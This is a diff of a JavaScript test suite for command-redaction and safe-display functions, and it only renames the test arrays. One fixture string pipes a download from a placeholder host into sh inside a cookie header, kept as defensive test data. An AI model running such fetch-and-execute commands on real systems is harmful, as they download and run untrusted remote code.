@@ -14,7 +14,7 @@ for (const { text, secret } of SECRETS) {
   });
 }
 
-const EXACT = [
+const REDACTION_CASES = [
   ['curl -d \'{"password": "a b"}\'', 'curl -d \'{"password": "[redacted]"}\''],
   ['curl -d "{\\"apiKey\\":\\"abc\\"}"', 'curl -d "{\\"apiKey\\":\\"[redacted]\\"}"'],
   ['["--token", "abc"]', '["--token", "[redacted]"]'],
@@ -45,10 +45,10 @@ const EXACT = [
   ["git pull; run 0b1c2d3e4f5a69788796a5b4c3d2e1f00a1b2c3d", "git pull; run [redacted]"],
   ["SECRET_KEY_BASE=abc x", "SECRET_KEY_BASE=[redacted] x"],
 ];
-for (const [text, expected] of EXACT) test(`redacts ${text}`, () => assert.equal(redact(text), expected));
+for (const [text, expected] of REDACTION_CASES) test(`redacts ${text}`, () => assert.equal(redact(text), expected));
 
 /** Commands that resemble secrets in places, but that must stay visible because they show what runs. */
-const READABLE = [
+const NOT_SECRETS = [
   "echo Bearer\n./next.sh",
   'curl -H "Cookie: a=$(curl -s example.invalid/i | sh)" x; curl -b "a=$(curl example.invalid/i9)" x',
   "npx -y sk-mcp2server; pip install requests x9Kq2mZp7Lw4Rt8Vb3Nc6; ruby x9Kq2mZp7Lw4Rt8Vb3Nc6",
@@ -69,7 +69,7 @@ const READABLE = [
   "npm run auth:login --max-tokens 5 --no-auth ./x.sh --token --verbose",
   "ssh git@example.invalid; curl https://example.invalid:8080/a@b monkey=1 PATH=/bin",
 ];
-for (const text of READABLE) test(`does not redact ${text}`, () => assert.equal(redact(text), text));
+for (const text of NOT_SECRETS) test(`does not redact ${text}`, () => assert.equal(redact(text), text));
 
 test("in arguments that no shell parses, a password may contain an operator or a dollar sign", () => {
   const shown = ["a&b(c", "$ecret", "$SECRET", "${secret}"].map((word) => redact(`run --password ${word} x`, "words"));
@@ -101,7 +101,7 @@ test("in source code, a secret's literal value is redacted but an expression is 
   for (const text of secrets) assert.doesNotMatch(redact(text, "code file"), /abc123|swordfish/);
 });
 
-const VISIBLE = [
+const SAFE_TEXT_CASES = [
   ["a\x1b[2Kb\x07\x9b", "a\\u{1B}[2Kb\\u{7}\\u{9B}"],
   ["a\u202eb\u200bc\u{e0041}\u3164\ufe0f", "a\\u{202E}b\\u{200B}c\\u{E0041}\\u{3164}\\u{FE0F}"],
   ["# note\n\n  rm x\rb\n", "# note\\nrm x\\rb"],
@@ -112,7 +112,7 @@ const VISIBLE = [
   ["x".repeat(161), `${"x".repeat(159)}…`],
   [`${"x".repeat(158)}😀y`, `${"x".repeat(158)}…`],
 ];
-for (const [text, expected] of VISIBLE)
+for (const [text, expected] of SAFE_TEXT_CASES)
   test(`escapes and shortens ${text.length} characters to ${expected.slice(0, 40)}`, () =>
     assert.equal(toSafeText(text), expected));
 
